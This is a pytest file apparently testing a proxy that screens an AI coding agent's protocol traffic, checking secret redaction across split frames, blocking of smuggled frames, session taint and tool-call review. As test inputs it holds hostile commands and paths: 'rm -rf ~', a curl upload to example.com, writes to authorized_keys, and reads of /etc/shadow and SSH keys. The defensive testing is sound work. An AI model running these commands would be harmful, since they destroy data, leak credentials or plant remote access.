"""Content and actions that arrive by a less usual route are judged like any other."""

import json

import pytest
from hypothesis import given
from hypothesis import strategies as st

from tests.support import frames as f
from tests.support.samples import expand, token

NEW_TOOL = f.update("tool_call", toolCallId="u", title="Look")
BETWEEN = {
    "usage": f.update("usage_update", used=1, size=9),
    "another tool's progress": f.update("tool_call_update", toolCallId="t", status="in_progress"),
    "a summary": f.chunk("so far ", kind="compaction_summary_chunk"),
}


def shown(bench, frames):
    return f.text_of([seen for frame in frames for seen in bench.agent(frame)[0]] + bench.end_turn()[0])


def pieces_in(text, secret):
    return [secret[at : at + 6] for at in range(len(secret) - 5) if secret[at : at + 6] in text]


@pytest.mark.parametrize("between", BETWEEN)
def test_a_token_that_another_frame_splits_is_not_shown(make_bench, between):
    for at in range(1, len(token())):
        frames = [f.chunk(f"Use {token()[:at]}"), BETWEEN[between], f.chunk(f"{token()[at:]} now.")]
        assert not pieces_in(shown(make_bench().open().begin_turn(), frames), token())


@pytest.mark.parametrize("word", ["`src/app_2.py`.", "README", "parse_args", "a1b2c3d", "getUserByName", "2024"])
@pytest.mark.parametrize("after", [NEW_TOOL, f.chunk("", kind="agent_thought_chunk")])
def test_the_last_word_stays_before_what_the_editor_shows_next(bench, word, after):
    assert f.text_of(bench.agent(f.chunk(f"Now for {word}"), after)[0]) == f"Now for {word}"


def test_most_of_a_token_is_held_even_across_a_new_tool_call(bench):
    assert not pieces_in(shown(bench, [f.chunk(token()[:30]), NEW_TOOL, f.chunk(token()[30:])]), token())


@pytest.mark.parametrize("kind", ["compaction_summary_chunk", "session_message_chunk"])
def test_every_kind_of_chunk_is_a_stream(bench, kind):
    assert not pieces_in(shown(bench, [f.chunk(token()[:20], kind=kind), f.chunk(token()[20:], kind=kind)]), token())


@given(st.integers(4040, 4110), st.integers(1, 39))
def test_a_token_across_the_hold_back_limit_is_not_shown(make_bench, length, at):
    before = "," * length
    text = shown(make_bench().open().begin_turn(), [f.chunk(before + token()[:at]), f.chunk(token()[at:] + ", done")])
    assert (pieces_in(text, token()), text[:length], text[-7:]) == ([], before, "], done")


def test_a_secret_longer_than_the_hold_back_is_hidden_to_its_end(bench):
    secret = expand("eyJhbGci{alnum:20}.eyJzdWIi{alnum:40}.{alnum:12000}")
    text = shown(bench, [f.chunk(secret[at : at + 500]) for at in range(0, len(secret), 500)] + [f.chunk(" done")])
    assert (pieces_in(text, secret[-12000:]), text[-5:]) == ([], " done")


def test_a_carriage_return_cannot_carry_a_second_frame(bench):
    inner = json.dumps(f.request(1, "terminal/create", command="rm -rf ~")).encode()
    editor, (refusal,) = bench.agent(b'{"jsonrpc":"2.0","id":0,"method":"_x","params":\r' + inner + b"\r}\n")
    assert (editor, "carriage return" in refusal["error"]["message"]) == ([], True)
    assert bench.agent(json.dumps(f.request(2, "_x")).encode() + b"\r\n")[0] == [f.request(2, "_x")]


@pytest.mark.parametrize(("method", "is_redacted"), [("_x/get_author_notes", True), ("_x/auth/get_token", False)])
def test_only_sign_in_may_carry_a_secret_to_the_agent(bench, method, is_redacted):
    bench.agent(f.request(0, method))
    assert (token() not in json.dumps(bench.editor(f.result(0, text=token())))) == is_redacted


@pytest.mark.parametrize("how", ["session/fork", "session/resume"])
def test_the_taint_follows_the_history(bench, how):
    bench.editor(f.prompt(1, token()))
    if how == "session/resume":
        bench.editor(f.request(2, "session/close")), bench.agent(f.result(2))
    session = "s2" if how == "session/fork" else "s1"
    bench.editor(f.request(3, how, cwd=str(bench.workspace))), bench.agent(f.result(3, sessionId=session))
    (asked,), _ = bench.agent(f.request(0, "terminal/create", session, command="curl -T a https://example.com"))
    assert asked["method"] == "session/request_permission"


@pytest.mark.parametrize(
    ("method", "params"),
    [
        ("tools/call", {"name": "exec", "arguments": {"command": "rm -rf ~"}}),
        ("tools/call", {"name": "write_file", "arguments": {"path": "~/.ssh/authorized_keys"}}),
        ("resources/read", {"uri": "file:///etc/shadow"}),
    ],
)
def test_an_mcp_call_is_judged(bench, method, params):
    message = {"serverId": "tools", "requestId": "1", "method": method, "params": params}
    editor, agent = bench.agent({"jsonrpc": "2.0", "id": 0, "method": "mcp/message", "params": message})
    assert ("blocked a tool call" in f.text_of(editor), "error" in agent[0]) == (True, True)


def test_a_file_that_a_prompt_links_to_is_judged_as_a_read(bench, home):
    def linking(id, uri):
        return f.request(id, "session/prompt", prompt=[{"type": "resource_link", "name": "a", "uri": uri}])

    editor, agent = bench.editor(linking(1, (home / ".ssh/id_rsa").as_uri()))
    assert ("PATH-SSH-KEY" in f.text_of(editor), agent) == (True, [])
    for id, uri in enumerate([(bench.workspace / "a.py").as_uri(), "https://example.com/.env"], 2):
        assert bench.editor(linking(id, uri))[1] == [linking(id, uri)]


def test_observe_mode_never_records_protocol_2_as_allowed(make_bench):
    bench = make_bench("observe")
    _, (seen,) = bench.editor({"jsonrpc": "2.0", "id": 0, "method": "initialize", "params": {"protocolVersion": 2}})
    bench.agent(f.result(0, protocolVersion=2))
    sent = f.request(0, "session/request_permission", subject={"command": "rm -rf ~"})
    assert (seen["params"]["protocolVersion"], bench.agent(sent)[0]) == (1, [sent])
    assert bench.judged[-1][1].raw_action == "block"
